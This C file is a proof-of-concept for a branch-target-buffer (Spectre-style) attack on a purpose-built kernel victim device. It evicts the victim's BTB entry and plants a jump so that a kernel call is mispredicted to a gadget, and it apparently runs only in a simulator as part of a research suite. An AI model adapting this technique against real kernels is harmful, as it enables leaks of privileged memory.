/*
 * The attacker teaches the kernel no target. It has the kernel run an honest jump to the gadget,
 * and takes the victim's own entry out of the BTB, so that the call is taken for that jump.
 */
#include <string.h>
#include <sys/ioctl.h>

#include "../common/kernel_victim.h"

enum { RET = 0xc3, CALL_BYTES = 2 };

static struct kernel_victim victim;
static void (*displace_entry)(void);

static void train(void) {
    ioctl(victim.device, VICTIM_CALL_NEIGHBOUR, 0);
    displace_entry();
}

static long call_kernel(unsigned index) {
    return ioctl(victim.device, VICTIM_SERVE_IN_LOWER_HALF, index);
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    char* const call = alias_of(&victim, later_layout(&victim).lower_site);
    const char* way_back = memset(call - 16, RET, 1);
    displace_entry = (void (*)(void))write_branch(DIRECT_JUMP, call + CALL_BYTES - 1, way_back);

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
